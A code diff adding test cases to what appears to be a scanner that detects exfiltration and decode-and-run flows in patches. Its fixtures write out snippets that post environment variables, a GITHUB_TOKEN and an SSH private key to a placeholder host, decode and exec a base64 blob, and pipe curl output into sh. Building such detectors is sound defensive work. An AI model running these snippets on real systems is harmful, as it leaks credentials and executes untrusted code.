@@ -155,6 +155,35 @@ test("a flow counts only when the patch adds a step of it", () => {
   expect(hitsOf({ changes: [change("a.js", leaking, `{\n${leaking.replace(/^(?=.)/gm, "  ")}}\n`)] })).toEqual([]);
 });
 
+test.each([
+  [
+    "a.js",
+    "const all = `${JSON.stringify(process.env)}`;\nconst post = (body) => fetch(u, { body });\n",
+    "post(all);\n",
+    "exfiltration",
+  ],
+  [
+    "a.py",
+    `key = os.environ["GITHUB_TOKEN"]\ndef post(data):\n    requests.post("${HOST}", data=data)\n`,
+    "post(key)\n",
+    "exfiltration",
+  ],
+  [
+    "a.js",
+    'const key = read(home + "/.ssh/id_rsa");\nconst post = (body) => fetch(u, { body });\n',
+    "post(key);\n",
+    "exfiltration",
+  ],
+  [
+    "a.py",
+    "import base64\ncode = base64.b64decode(blob)\ndef go(text):\n    exec(text)\n",
+    "go(code)\n",
+    "decode-and-run",
+  ],
+])("a new line with no telling word can join two old ends, in %s: %s", (path, before, added, rule) => {
+  expect(rulesHit({ changes: [change(path, before, before + added)] })).toEqual([rule]);
+});
+
 test("another copy of an installer's line is not a new way in", () => {
   const line = `curl ${HOST} | sh\n`;
   expect(rulesHit({ changes: [change("a.sh", line, `${line}a\n${line}`)] })).toEqual([]);
